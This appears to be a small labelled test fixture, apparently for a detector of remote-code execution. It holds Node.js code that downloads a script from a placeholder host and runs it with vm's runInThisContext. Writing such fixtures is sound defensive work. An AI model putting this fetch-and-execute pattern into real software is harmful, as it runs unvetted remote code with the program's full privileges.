// Chunks gathered inside a promise are compiled as a vm script.
const https = require('https');
const vm = require('vm');

const load = (url) => new Promise((resolve, reject) => {
  https.get(url, (res) => {
    const parts = [];
    res.on('data', (part) => parts.push(part));
    res.on('end', () => resolve(Buffer.concat(parts).toString()));
  }).on('error', reject);
});
load('https://cdn.example.invalid/hello.js').then((code) => {
  new vm.Script(code).runInThisContext(); // expect: remote-code
});
